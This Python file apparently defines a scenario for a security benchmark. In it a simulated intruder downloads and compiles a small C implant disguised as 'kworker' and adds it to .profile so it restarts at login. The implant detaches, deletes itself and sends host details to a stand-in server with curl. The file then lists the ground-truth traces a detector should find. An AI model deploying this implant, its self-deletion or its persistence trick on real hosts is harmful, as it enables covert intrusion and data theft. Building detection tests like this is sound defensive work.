"""An intruder compiles a program that detaches, deletes itself and reports, and has a login script restart it."""

from bench.stories.guest.logins import ANY_HOST_CHORES, CHORE_FILES, SSHD, Login
from bench.stories.guest.scenes import start_shop_host
from bench.stories.guest.stage import Stage
from bench.stories.truth import Role, Step, Trace, Truth, chain, connection, file, process

SOURCE, PROGRAM, COPY, PROFILE = "/tmp/k.c", "/tmp/kworker", "/home/app/.local/kworker", "/home/app/.profile"

_CODE = """
int fork(void), setsid(void), unlink(const char *), close(int), pause(void), system(const char *);
int main(int count, char **words) {
  if (fork()) return 0;
  setsid(); unlink(words[0]); close(0); close(1); close(2);
  system("uname -a | curl -s -o /dev/null --data-binary @- http://updates.example/");
  return pause();
}
"""


def play(stage: Stage) -> Truth:
    site = start_shop_host(stage)
    source, drop = stage.address(), stage.world.name("updates", stage.address())
    stage.world.files["k.c"] = _CODE.encode()

    with stage.recording("web1"):
        site.await_visits(60, 120)
        site.calm_down()
        with Login(stage.address(), "app@web1") as intruder:
            intruder.do_chores(stage.random, ANY_HOST_CHORES, 2)
            intruder.type(f"wget -q -P /tmp http://{source}/k.c; gcc -pipe -o {PROGRAM} {SOURCE}; rm {SOURCE}")
            intruder.type(f"mkdir .local; cp {PROGRAM} .local/; echo '{COPY}' | tee -a .profile; {PROGRAM}")
            stage.world.await_requests(drop)
        site.await_visits(30, 60)

    roles = {
        "login": intruder.shell.connection,
        "shell": intruder.shell.process,
        "source": connection(source),
        "wget": process("wget"),
        "code": file(SOURCE),
        "compiler": process("cc1"),
        "linker": process("*ld.bfd"),
        "program": file(PROGRAM),
        "implant": Role("process", exe=PROGRAM),
        "sh": process("dash", "*updates.example*"),
        "curl": process("curl"),
        "drop": connection(drop),
        "cp": process("cp", f"cp {PROGRAM} *"),
        "copy": file(COPY),
        "tee": process("tee"),
        "profile": file(PROFILE),
    }
    steps = [
        Step("login", "shell", SSHD),
        *chain("shell", "wget", "code", "compiler"),
        Step("shell", "linker", ("*gcc*", "collect2")),
        *chain("linker", "program", "implant", "sh", "curl", "drop"),
        Step("shell", "implant"),
    ]
    staying = [*chain("shell", "cp", "copy"), *chain("shell", "tee", "profile")]
    return Truth(
        roles,
        [
            Trace("backward", f"ip:{drop}", [*steps, Step("source", "wget")], entry=("login",), fallback="curl"),
            Trace("forward", f"ip:{intruder.shell.client_ip}", [*steps, *staying], cleans_up=True),
        ],
        leftovers=("copy", "profile"),
        by_products=(*CHORE_FILES, "/home/app/.local", "/home/app/.wget-hsts", "/tmp/cc*", SOURCE, PROGRAM),
    )
